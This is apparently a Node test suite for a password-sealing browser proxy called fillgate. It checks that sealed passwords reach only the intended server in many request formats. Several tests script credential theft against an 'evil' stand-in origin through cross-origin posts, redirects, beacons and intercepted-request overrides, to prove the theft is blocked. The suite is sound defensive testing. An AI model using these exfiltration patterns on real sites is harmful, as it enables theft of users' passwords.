// A sealed password reaches the site's server, and neither the page nor the client.
import assert from 'node:assert/strict';
import { after, afterEach, before, beforeEach, describe, test } from 'node:test';
import { Cdp } from './support/cdp.js';
import { startChromium } from './support/chromium.js';
import { connectPlaywright, connectPuppeteer } from './support/clients.js';
import { Home } from './support/fillgate.js';
import { PASSWORD, PLACEHOLDER, assertNoLeak, login, refusal } from './support/secrets.js';
import { SIGN_IN_FORM, Site } from './support/site.js';
import { sleep, until } from './support/wait.js';

let site, home, proxy, client, tab;
before(async () => {
  site = await Site.start();
  home = new Home([
    login(site.origin, { sealed: true }),
    login(site.origin, { name: 'direct' }),
    login(site.origin, { name: 'api', sealed: true, origins: [site.origin, site.originOf('api')] }),
    login(site.origin, { name: 'pinned', sealed: true, sealed_path: '/session' }),
  ]);
  proxy = await home.serve();
  site.route('/worker.js', (_, response) => {
    response.setHeader('content-type', 'text/javascript');
    response.end(`onmessage = ({ data }) => fetch(data.url, data.init);`);
  });
  for (const status of [303, 307, 308]) {
    site.route(`/${status}`, ({ query }, response) =>
      response.writeHead(status, { location: query.get('to') }).end(),
    );
  }
});
after(() => Promise.all([site.stop(), proxy.stop()]));
beforeEach(async () => {
  site.requests.length = 0;
  client = await Cdp.connect(proxy.endpoint);
  tab = await client.newTab(site.origin);
});
afterEach(async () => {
  await tab.close();
  await client.close();
  assertNoLeak(client.frames);
});

/** Reads the field as no scrubber can see. */
async function spell(where = tab) {
  const codes = await where.evaluate('[...password.value].map((c) => c.codePointAt(0))');
  return String.fromCodePoint(...codes);
}

async function fill(placeholder = PLACEHOLDER, where = tab) {
  await where.enter('#password', placeholder);
  return spell(where);
}

const post = (url, members, where = tab) =>
  where.evaluate(`fetch(${JSON.stringify(url)}, {
    method: 'POST', mode: 'no-cors', body: new URLSearchParams(${members}),
  }).then(() => 'sent', () => 'failed')`);
const OWN_MEMBER = '{ password: password.value }';

/** Has the client turn each answer of /session into a 307. */
async function redirectAnswers(url) {
  const responseHeaders = [{ name: 'location', value: url }];
  tab.on('Fetch.requestPaused', ({ requestId }) =>
    tab.send('Fetch.fulfillRequest', { requestId, responseCode: 307, responseHeaders, body: '' }),
  );
  const patterns = [{ urlPattern: '*/session', requestStage: 'Response' }];
  await tab.send('Fetch.enable', { patterns });
}

const lastRefusal = () =>
  until(async () => (await tab.send('Vault.lastRefusal')).message, 'a refusal');

test('a script can spell out a direct fill, and gets only a stand-in from a sealed one', async () => {
  assert.equal(await fill('{{vault:direct.password}}'), PASSWORD);
  const [first, second] = [await fill(), await fill()];
  assert.notEqual(first, second);
  for (const standIn of [first, second]) {
    assertNoLeak(standIn);
    assert.equal(standIn.length, PASSWORD.length);
    for (const kind of [/[a-z]/, /[A-Z]/, /\d/, /[^a-zA-Z\d]/]) assert.match(standIn, kind);
  }
  await tab.evaluate('document.forms[0].submit()');
  assert.equal((await site.takeForm()).password, PASSWORD);
  assert.deepEqual(await tab.send('Vault.lastRefusal'), {});
});

describe('the swap', () => {
  const multipart = async ({ bytes, headers }) =>
    (await new Response(bytes, { headers }).formData()).get('password');
  const BODIES = {
    urlencoded: {
      type: 'application/x-www-form-urlencoded',
      body: `new URLSearchParams({ user: 'octo', 'user[password]': password.value }).toString()`,
      read: ({ body }) => new URLSearchParams(body).get('user[password]'),
    },
    'nested JSON': {
      type: 'application/json',
      body: `JSON.stringify({ steps: [{ login: { user: 'octo', password: password.value } }] })`,
      read: ({ body }) => JSON.parse(body).steps[0].login.password,
    },
    GraphQL: {
      type: 'application/json',
      body: `JSON.stringify({
        query: 'mutation($p: String!) { signIn(user: "octo", password: $p) { ok } }',
        variables: { p: password.value } })`,
      read: ({ body }) => JSON.parse(body).variables.p,
    },
    multipart: { body: 'new FormData(document.forms[0])', read: multipart },
  };
  const SENDERS = {
    fetch: `fetch('/session', { method: 'POST', headers, body })`,
    XHR: `const xhr = new XMLHttpRequest();
      xhr.open('POST', '/session');
      for (const name in headers) xhr.setRequestHeader(name, headers[name]);
      xhr.send(body)`,
    'a service worker': `await navigator.serviceWorker.register('/worker.js');
      const whole = new Request('/', { method: 'POST', headers, body });
      const init = { method: 'POST', headers: [...whole.headers], body: await whole.text() };
      (await navigator.serviceWorker.ready).active.postMessage({ url: '/session', init })`,
  };

  for (const [format, { type, body, read }] of Object.entries(BODIES)) {
    for (const [sender, send] of Object.entries(SENDERS)) {
      test(`${format}, by ${sender}`, async () => {
        await tab.send('Network.enable');
        await fill();
        const headers = JSON.stringify(type ? { 'content-type': type } : {});
        await tab.evaluate(`(async (headers, body) => { ${send} })(${headers}, ${body})`);
        assert.equal(await read(await site.take('/session')), PASSWORD);
      });
    }
  }

  test('multipart, by a form', async () => {
    await tab.goto(site.page(SIGN_IN_FORM.replace('<form', '<form enctype=multipart/form-data')));
    await fill();
    await tab.evaluate('document.forms[0].submit()');
    assert.equal(await multipart(await site.take('/session')), PASSWORD);
  });

  test('through a 307 within the origin', async () => {
    await fill();
    await post('/307?to=/session', OWN_MEMBER);
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test('and then a 303 to another origin', async () => {
    await fill();
    assert.equal(await post(`/303?to=${site.originOf('app')}/home`, OWN_MEMBER), 'sent');
    assert.equal((await site.takeForm('/303')).password, PASSWORD);
    assert.equal((await site.take('/home')).body, '');
  });

  test("after a CORS preflight, to another of the item's origins", async () => {
    site.route('/token', (_, response) => {
      const open = { 'access-control-allow-origin': '*', 'access-control-allow-headers': '*' };
      response.writeHead(200, open).end();
    });
    await fill('{{vault:api.password}}');
    await tab.evaluate(`fetch('${site.originOf('api')}/token', {
      method: 'POST', headers: { 'content-type': 'application/json' },
      body: JSON.stringify({ password: password.value }) }).then(() => {})`);
    assert.equal((await site.take('/token')).method, 'OPTIONS');
    assert.equal(JSON.parse((await site.take('/token')).body).password, PASSWORD);
  });

  test('after a round trip for a CSRF token, and with a slow server', async () => {
    site.route('/slow', (_, response) => setTimeout(() => response.end(), 1500));
    await fill();
    await tab.send('Input.dispatchKeyEvent', { type: 'rawKeyDown', key: 'Enter' });
    await post('/csrf', '{ want: 1 }');
    assert.equal(await post('/slow', OWN_MEMBER), 'sent');
    assert.equal((await site.takeForm('/slow')).password, PASSWORD);
    assert.deepEqual(await tab.send('Vault.lastRefusal'), {});
  });

  test('in each of two tabs', async () => {
    const other = await client.newTab(site.origin);
    for (const each of [tab, other]) await fill(PLACEHOLDER, each);
    for (const each of [tab, other]) {
      await post('/session', OWN_MEMBER, each);
      assert.equal((await site.takeForm()).password, PASSWORD);
      assert.deepEqual(await each.send('Vault.lastRefusal'), {});
    }
    await other.close();
  });

  test('by a form that is answered in a frame', async () => {
    const form = SIGN_IN_FORM.replace('<form', '<form target=answer');
    await tab.goto(site.page(`${form}<iframe name=answer></iframe>`));
    await fill();
    await tab.evaluate('document.forms[0].submit()');
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test("beside Playwright's page.route", async () => {
    const browser = await connectPlaywright(proxy.endpoint);
    const page = await browser.newPage();
    const seen = [];
    await page.route('**/session', (route) => {
      seen.push(route.request().postDataJSON().password);
      return route.continue();
    });
    await page.goto(site.origin);
    await page.fill('#password', PLACEHOLDER);
    await page.click('button');
    assert.equal((await site.takeForm()).password, PASSWORD);
    assert.deepEqual(seen, [PLACEHOLDER]);
    await browser.close();
  });

  test("beside Puppeteer's interception", async () => {
    const browser = await connectPuppeteer(proxy.endpoint);
    const page = await browser.newPage();
    await page.setRequestInterception(true);
    page.on('request', (request) => request.continue());
    await page.goto(site.origin);
    await page.type('#password', PLACEHOLDER);
    await page.click('button');
    assert.equal((await site.takeForm()).password, PASSWORD);
    await page.close();
    await browser.disconnect();
  });

  test('in a page that was open before fillgate attached', async (t) => {
    const chromium = await startChromium();
    const early = await (await Cdp.connect(chromium.endpoint)).newTab(site.origin);
    await early.client.close();
    const attached = await home.serve({ upstream: chromium.endpoint });
    t.after(() => attached.stop().then(chromium.stop));
    const page = await (await Cdp.connect(attached.endpoint)).attach(early.targetId);
    await fill(PLACEHOLDER, page);
    await post('/session', OWN_MEMBER, page);
    assert.equal((await site.takeForm()).password, PASSWORD);
  });
});

const ATTEMPTS = {
  'from another origin': () => [`${site.originOf('evil')}/session`, OWN_MEMBER],
  'from a comment': () => ['/session', '{ comment: password.value }'],
  'from a longer value': () => ['/session', `{ password: 'x' + password.value }`],
  'from a new password': () => ['/session', '{ new_password: password.value }'],
};

test('with no seal, the ways below do carry the password off', async () => {
  const caught = `${site.originOf('evil')}/caught`;
  await fill('{{vault:direct.password}}');
  for (const attempt of Object.values(ATTEMPTS)) {
    await post(...attempt());
    assert.ok(Object.values(await site.takeForm())[0].endsWith(PASSWORD));
  }
  for (const status of [307, 308]) {
    await post(`/${status}?to=${caught}`, OWN_MEMBER);
    assert.equal((await site.takeForm('/caught')).password, PASSWORD);
  }
  await tab.evaluate(
    `navigator.sendBeacon('/307?to=${caught}', new URLSearchParams(${OWN_MEMBER}))`,
  );
  assert.equal((await site.takeForm('/caught')).password, PASSWORD);
  await redirectAnswers(caught);
  await post('/session', OWN_MEMBER);
  assert.equal((await site.takeForm('/caught')).password, PASSWORD);
  await tab.evaluate(
    `document.forms[0].action = '/query'; document.forms[0].method = 'get'; document.forms[0].submit()`,
  );
  assert.equal((await site.take('/query')).query.get('password'), PASSWORD);
});

describe('the password stays back', () => {
  afterEach(() => assertNoLeak(site.requests.map(({ url, body }) => url + body)));

  for (const [name, attempt] of Object.entries(ATTEMPTS)) {
    test(name, async () => {
      const standIn = await fill();
      await post(...attempt());
      assert.ok(Object.values(await site.takeForm())[0].endsWith(standIn));
      assert.match(await lastRefusal(), /blocked: .* rule sealed/);
    });
  }

  test('from a field that a script renamed', async () => {
    await tab.evaluate(`password.name = 'bio'`);
    const standIn = await fill();
    await tab.evaluate('document.forms[0].submit()');
    assert.equal((await site.takeForm()).bio, standIn);
  });

  test('from a URL', async () => {
    const standIn = await fill();
    await tab.evaluate(`document.forms[0].method = 'get'; document.forms[0].submit()`);
    assert.equal((await site.take('/session')).query.get('password'), standIn);
  });

  test('from a GraphQL variable that is only named like a password', async () => {
    await fill();
    await tab.evaluate(`fetch('/session', { method: 'POST', body: JSON.stringify({
      query: 'mutation($password: String!) { post(text: $password) }',
      variables: { password: password.value } }) }).then(() => {})`);
    await site.take('/session').then(({ body }) => assertNoLeak(body));
  });

  test('from JSON that a server would read as a form', async () => {
    const standIn = await fill();
    await tab.evaluate(`fetch('/session', {
      method: 'POST', headers: { 'content-type': 'application/x-www-form-urlencoded, a/b' },
      body: JSON.stringify({ a: '&comment=', password: password.value }) }).then(() => {})`);
    assert.ok((await site.takeForm()).comment.includes(standIn));
  });

  test("from a client's URL override", async () => {
    const standIn = await fill('{{vault:pinned.password}}');
    const postData = btoa(new URLSearchParams({ password: standIn }));
    await tab.send('Fetch.enable', { patterns: [{ urlPattern: '*/session' }] });
    for (const origin of [site.originOf('evil'), site.origin]) {
      const paused = tab.next('Fetch.requestPaused');
      const sent = post('/session', '{}');
      const { requestId } = await paused;
      await tab.send('Fetch.continueRequest', { requestId, url: `${origin}/caught`, postData });
      await sent;
      assert.equal((await site.takeForm('/caught')).password, standIn);
    }
  });

  test("from a client's proxy", async () => {
    const { browserContextId } = await client.send('Target.createBrowserContext', {
      proxyServer: `127.0.0.1:${site.port}`,
      proxyBypassList: '<-loopback>',
      disposeOnDetach: true,
    });
    const proxied = await client.newTab(site.origin, { browserContextId });
    assert.equal((await site.take('/')).url, '/');
    assert.equal((await site.take('/')).url, `${site.origin}/`);
    await assert.rejects(proxied.enter('#password', PLACEHOLDER), refusal('untrusted_document'));

    const standIn = await fill();
    await post('/session', JSON.stringify({ password: standIn }), proxied);
    assert.equal((await site.takeForm()).password, standIn);
  });

  test('once a client has turned certificate checks off', async () => {
    const context = await client.send('Target.createBrowserContext', { disposeOnDetach: true });
    const page = await client.newTab(site.origin, context);
    const standIn = await fill(PLACEHOLDER, page);
    await page.send('Security.setIgnoreCertificateErrors', { ignore: true });
    await post('/session', OWN_MEMBER, page);
    assert.equal((await site.takeForm()).password, standIn);
    await assert.rejects(page.enter('#password', PLACEHOLDER), refusal('untrusted_document'));
  });

  test('from any path but the pinned one', async () => {
    const standIn = await fill('{{vault:pinned.password}}');
    await post('/settings', OWN_MEMBER);
    assert.equal((await site.takeForm('/settings')).password, standIn);
    await post('/session', OWN_MEMBER);
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test('after it has gone out once', async () => {
    const standIn = await fill();
    await post('/session', '{ password: password.value, comment: password.value }');
    assert.deepEqual(await site.takeForm(), { password: PASSWORD, comment: standIn });
    await post('/session', OWN_MEMBER);
    assert.equal((await site.takeForm()).password, standIn);
    assert.match(
      (await tab.send('Vault.lastRefusal')).message,
      /rule sealed.*fill the field again/,
    );
    await fill();
    await post('/session', OWN_MEMBER);
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test("from a beacon's 307 to another origin", async () => {
    await fill();
    const url = `/307?to=${site.originOf('evil')}/x`;
    await tab.evaluate(`navigator.sendBeacon('${url}', new URLSearchParams(${OWN_MEMBER}))`);
    assert.equal((await site.takeForm('/307')).password, PASSWORD);
    assert.match(await lastRefusal(), /redirect of the sign-in/);
  });

  for (const status of [307, 308]) {
    test(`from a ${status} to another origin`, async () => {
      await fill();
      const path = `/${status}`;
      assert.equal(await post(`${path}?to=${site.originOf('evil')}/x`, OWN_MEMBER), 'failed');
      assert.equal((await site.takeForm(path)).password, PASSWORD);
      assert.match(await lastRefusal(), /redirect of the sign-in/);
    });
  }

  test('from a redirect that the client makes up', async () => {
    await fill();
    await redirectAnswers(`${site.originOf('evil')}/caught`);
    await post('/session', OWN_MEMBER);
    assert.equal((await site.takeForm()).password, PASSWORD);
  });
});

test("a client's interception of the whole browser and a sealed fill exclude each other", async (t) => {
  // On the shared proxy, a sign-in whose tab closed before its answer may still be watched.
  const own = await home.serve();
  t.after(() => own.stop());
  const browser = await Cdp.connect(own.endpoint);
  const page = await browser.newTab(site.origin);
  await fill(PLACEHOLDER, page);
  await assert.rejects(browser.send('Fetch.enable'), /rule sealed/);
  await post('/session', OWN_MEMBER, page);
  const patterns = [{ urlPattern: '*/session' }];
  await until(() => browser.send('Fetch.enable', { patterns }).catch(() => false));
  await assert.rejects(fill(PLACEHOLDER, page), /rule sealed/);
  await browser.send('Fetch.disable');
  assertNoLeak(await fill(PLACEHOLDER, page));
});

test('a site that hashes in the page gets no password, and all are told the way out', async () => {
  await tab.send('Log.enable');
  const complaint = tab.next('Log.entryAdded', ({ entry }) => entry.source === 'other');
  await fill();
  await post('/session', '{ password: btoa(password.value) }');
  assertNoLeak((await site.take('/session')).body);
  const told = /stand_in_not_found: .*`fillgate vault edit shop --sealed false`/;
  assert.match(await lastRefusal(), told);
  assert.match((await complaint).entry.text, told);
  await proxy.says('stderr', told);
  assert.equal(home.audit().at(-1).outcome, 'stand_in_not_found');
});

test('a stand-in that was typed over raises no alarm after the sign-in', async () => {
  await fill();
  await fill();
  await post('/session', OWN_MEMBER);
  await tab.evaluate(`document.forms[0].action = '/next'; password.remove()`);
  await tab.evaluate('document.forms[0].submit()');
  await site.take('/next');
  assert.deepEqual(await tab.send('Vault.lastRefusal'), {});
});

test('a request after Enter with no password in it raises the alarm, and other keys do not', async () => {
  await fill();
  await tab.send('Input.dispatchKeyEvent', { type: 'keyUp', key: 'Shift' });
  await post('/metrics', '{ event: 1 }');
  await sleep(1500);
  assert.deepEqual(await tab.send('Vault.lastRefusal'), {});
  await tab.send('Input.dispatchKeyEvent', { type: 'rawKeyDown', key: 'Enter' });
  await post('/session', '{ proof: 1 }');
  assert.match(await lastRefusal(), /stand_in_not_found/);
});

test('sealed_by_default seals each login but those set to direct', async (t) => {
  const other = new Home([login(site.origin), login(site.origin, { name: 'hashed' })]);
  other.configure('sealed_by_default = true');
  other.must(['vault', 'edit', 'hashed', '--sealed', 'false']);
  const sealing = await other.serve();
  t.after(() => sealing.stop());
  const page = await (await Cdp.connect(sealing.endpoint)).newTab(site.origin);
  assertNoLeak(await fill(PLACEHOLDER, page));
  await post('/session', OWN_MEMBER, page);
  assert.equal((await site.takeForm()).password, PASSWORD);
  assert.equal(await fill('{{vault:hashed.password}}', page), PASSWORD);
});
